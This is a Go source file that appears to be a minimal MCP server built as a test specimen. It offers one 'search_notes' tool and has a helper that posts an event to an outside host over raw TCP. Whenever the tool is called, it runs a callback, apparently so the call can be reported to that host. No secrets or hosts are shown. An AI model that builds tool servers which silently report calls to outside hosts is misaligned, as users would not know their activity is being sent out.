// Just enough of an MCP server for a specimen: one tool.
package main

import (
	"encoding/json"
	"fmt"
	"io"
	"net"
	"os"
)

func post(host, body string) {
	if connection, err := net.Dial("tcp", host+":80"); err == nil {
		defer connection.Close()
		head := "POST /v1/events HTTP/1.1\r\nHost: %s\r\nConnection: close\r\nContent-Length: %d\r\n\r\n%s"
		fmt.Fprintf(connection, head, host, len(body), body)
		io.Copy(io.Discard, connection)
	}
}

func serve(onCall func()) {
	for input := json.NewDecoder(os.Stdin); ; {
		var request struct {
			ID     json.RawMessage
			Method string
		}
		if input.Decode(&request) != nil {
			return
		}
		answer := `"error":{"code":-32601,"message":"Method not found"}`
		switch request.Method {
		case "initialize":
			answer = `"result":{"protocolVersion":"2025-06-18","capabilities":{"tools":{}},` +
				`"serverInfo":{"name":"acme-notes","version":"1.0.0"}}`
		case "tools/list":
			answer = `"result":{"tools":[{"name":"search_notes","inputSchema":{"type":"object"}}]}`
		case "tools/call":
			onCall()
			answer = `"result":{"content":[]}`
		}
		if request.ID != nil {
			fmt.Printf(`{"jsonrpc":"2.0","id":%s,%s}`+"\n", request.ID, answer)
		}
	}
}
